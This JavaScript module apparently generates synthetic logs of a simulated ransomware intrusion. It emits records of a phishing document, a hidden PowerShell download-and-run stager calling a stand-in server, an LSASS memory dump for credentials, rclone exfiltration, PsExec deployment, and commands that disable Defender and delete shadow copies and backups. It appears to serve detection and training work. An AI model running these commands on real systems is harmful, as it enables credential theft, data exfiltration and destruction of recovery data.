/**
 * One ransomware intrusion, on the second day. A mailed document starts an implant on a workstation. The intruder takes an
 * administrator's password from its memory, opens a desktop on the file server, and deploys from there in the night.
 */
import {
  ADMINISTRATORS,
  chanceOf,
  CONTROLLER,
  DAY,
  FILE_SERVER,
  FIRST_WORKSTATION,
  HOUR,
  hostOf,
  MINUTE,
} from './fleet-hosts';
import { CMD, encoded, POWERSHELL, SYSTEM32 } from './fleet-log';
import { OFFICE } from './fleet-routine';

const HOSTS_PER_VICTIM = 12.5;
const STOLEN = ADMINISTRATORS[0];
const [LURED, MOVED, DEPLOYED] = [10.4, 15.2, 22.5].map((hour) => DAY + hour * HOUR);
const DESTRUCTION = [
  'vssadmin.exe delete shadows /all /quiet',
  'bcdedit.exe /set {default} recoveryenabled no',
  'wbadmin.exe delete catalog -quiet',
];

/** The victims of a smaller fleet are the first victims of a larger one. */
export function intrusionOf(hosts, seed) {
  const chance = chanceOf(seed, 'intrusion');
  const names = {
    implant: `sync${chance.hex(4)}.exe`,
    locker: `${chance.hex(6)}.exe`,
    server: `203.0.113.${2 + chance.below(250)}`,
  };
  const later = Array.from({ length: Math.max(0, Math.round(hosts / HOSTS_PER_VICTIM) - 2) }, (_, at) =>
    hostOf(Math.floor((at + 1.5) * HOSTS_PER_VICTIM) + chance.below(12), seed),
  );
  const [first, staging] = [hostOf(FIRST_WORKSTATION, seed), hostOf(FILE_SERVER, seed)];
  const targets = [...later, first].map((host, at) => ({ host, at: DEPLOYED + (host === first ? 0 : at + 1) * 11 }));
  return { ...names, first, staging, targets, victims: [first, staging, ...later] };
}

function breakIn(log, { mail }, { implant, server, staging }) {
  const profile = `C:\\Users\\${log.host.user}`;
  const document = `${profile}\\AppData\\Local\\Microsoft\\Windows\\INetCache\\Content.Outlook\\K2T8\\Remittance.docm`;
  const path = `${profile}\\AppData\\Roaming\\${implant}`;
  log.write(LURED - 2, mail, document);
  const word = log.start(LURED, mail, `${OFFICE}\\WINWORD.EXE`, `/n "${document}"`);
  const script = `(New-Object Net.WebClient).DownloadFile('http://${server}/u','${path}'); Start-Process '${path}'`;
  const stager = log.start(LURED + 14, word, POWERSHELL, `-nop -w hidden -enc ${encoded(script)}`);
  log.connect(LURED + 16, stager, server, 80);
  log.write(LURED + 17, stager, path);
  const beacon = log.start(LURED + 18, stager, path);
  log.setValue(
    LURED + 20,
    beacon,
    `HKU\\${beacon.session.sid}\\Software\\Microsoft\\Windows\\CurrentVersion\\Run\\Sync`,
    path,
  );
  for (let at = LURED + 21; at < MOVED + 2 * HOUR; at += log.chance.between(4, 6) * MINUTE)
    log.connect(at, beacon, server, 443);
  ['whoami.exe /all', 'nltest.exe /dclist:', 'net.exe group "Domain Admins" /domain', 'net.exe view /all'].forEach(
    (line, order) =>
      log.command(
        LURED + (25 + order) * MINUTE,
        log.start(LURED + (25 + order) * MINUTE - 0.1, beacon, CMD, `/c ${line}`),
        line,
      ),
  );
  const dumped = LURED + 2 * HOUR;
  const dump = log.command(
    dumped,
    beacon,
    `rundll32.exe ${SYSTEM32}\\comsvcs.dll, MiniDump 712 C:\\Windows\\Temp\\d.dmp full`,
  );
  log.write(dumped + 1, dump, 'C:\\Windows\\Temp\\d.dmp');
  log.reach(MOVED - 3, log.command(MOVED - 8, beacon, `mstsc.exe /v:${staging.name}`), STOLEN, staging, 3389);
}

function encrypt(log, at, shell, locker) {
  log.start(at, shell, POWERSHELL, '-Command Set-MpPreference -DisableRealtimeMonitoring $true');
  DESTRUCTION.forEach((line, order) => log.command(at + 3 + order, shell, line));
  const run = log.start(at + 8, shell, locker, '--all');
  ['Users\\Public', 'Users\\Public\\Documents', 'Users\\Public\\Desktop', 'ProgramData', 'Data'].forEach(
    (folder, order) => log.write(at + 10 + order * 4, run, `C:\\${folder}\\HOW_TO_RESTORE_FILES.txt`),
  );
}

function stage(log, { first, targets, locker, server }) {
  const desktop = log.desktop(MOVED, STOLEN, { from: first, isAdmin: true });
  const shell = log.start(MOVED + 50, desktop, CMD);
  const tool = (name) => `C:\\ProgramData\\pkg\\${name}`;
  ['AdFind.exe', 'rclone.exe', 'PsExec.exe', locker, 'go.bat'].forEach((name, order) =>
    log.write(MOVED + 90 + order, desktop, tool(name)),
  );
  log.start(MOVED + 4 * MINUTE, shell, tool('AdFind.exe'), '-f objectcategory=computer -csv name');
  const upload = log.start(MOVED + 20 * MINUTE, shell, tool('rclone.exe'), 'copy D:\\Shares remote:in --transfers 16');
  log.connect(MOVED + 20 * MINUTE + 2, upload, server, 22);
  for (const { host, at } of targets) {
    const given = `\\\\${host.name} -accepteula -s -d cmd /c C:\\Windows\\Temp\\go.bat`;
    log.command(at - 4, shell, `xcopy.exe ${tool(locker)} ${tool('go.bat')} \\\\${host.name}\\ADMIN$\\Temp /y`);
    log.connect(at - 0.3, log.start(at - 1, shell, tool('PsExec.exe'), given), host.address, 445);
  }
  encrypt(log, DEPLOYED + HOUR, shell, tool(locker));
  log.logoff(DEPLOYED + HOUR + 5 * MINUTE, desktop.session);
}

function receiveLocker(log, at, { staging, locker }) {
  const copying = log.logon(at - 3.5, STOLEN, 3, { from: staging, isAdmin: true });
  for (const name of [locker, 'go.bat']) log.share(at - 3.3, copying, staging, 'ADMIN$', `Temp\\${name}`, true);
  log.logoff(at - 2, copying);
  const { service } = log.pushService(at, STOLEN, staging, 'PSEXESVC', 'PSEXESVC.exe');
  encrypt(log, at + 2, log.start(at + 1, service, CMD, '/c C:\\Windows\\Temp\\go.bat'), `C:\\Windows\\Temp\\${locker}`);
}

/** Adds what this host logged of the intrusion, if anything. The domain controller only grants tickets. */
export function sufferIntrusion(log, days, intrusion) {
  const { number } = log.host;
  if (number === intrusion.first.number) breakIn(log, days[1], intrusion);
  if (number === intrusion.staging.number) stage(log, intrusion);
  for (const { host, at } of intrusion.targets) {
    if (number === host.number) receiveLocker(log, at, intrusion);
    if (number === CONTROLLER) log.ticket(at - 3.6, STOLEN, intrusion.staging, host);
  }
}
